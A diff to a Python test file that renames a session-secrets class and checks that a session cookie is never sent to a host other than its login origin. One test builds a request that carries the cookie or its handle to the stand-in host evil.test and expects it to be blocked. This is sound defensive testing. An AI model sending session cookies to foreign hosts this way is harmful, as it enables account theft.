@@ -14,7 +14,7 @@ from hypothesis import strategies as st
 from starlette.responses import HTMLResponse, RedirectResponse
 
 from capabilities.errors import Problem
-from capabilities.replay.custody import SessionCustody
+from capabilities.replay.session_secrets import AccountSecrets
 from capabilities.web.messages import Request
 from mcp_server.app import REST_ROUTES
 from mcp_server.tools.tool_list import TOOLS
@@ -223,12 +223,12 @@ def test_no_redirect_takes_the_password_to_another_origin(server):
 def test_a_host_that_the_browser_once_visited_is_not_given_the_cookie():
     cookie = Cookie(name="sid", value="s3cret0123456789abcdef", domain="shop.test")
     session = SiteSession(cookies=[cookie], origins={"https://shop.test", "https://evil.test"})
-    custody = SessionCustody(Login("id", "ws", ("https://shop.test",), {}), "https://evil.test", session)
-    handle = quote(custody.cookies("sid")[0])
-    assert custody.outgoing(Request("GET", f"https://shop.test/?s={handle}")).url.endswith(cookie.value)
+    session_secrets = AccountSecrets(Login("id", "ws", ("https://shop.test",), {}), "https://evil.test", session)
+    handle = quote(session_secrets.cookies("sid")[0])
+    assert session_secrets.outgoing(Request("GET", f"https://shop.test/?s={handle}")).url.endswith(cookie.value)
     for carried in (handle, cookie.value):
         with pytest.raises(Problem, match="nothing was sent"):
-            custody.outgoing(Request("GET", f"https://evil.test/?s={carried}"))
+            session_secrets.outgoing(Request("GET", f"https://evil.test/?s={carried}"))
 
 
 def test_only_a_frame_of_the_logins_origin_is_filled(server):
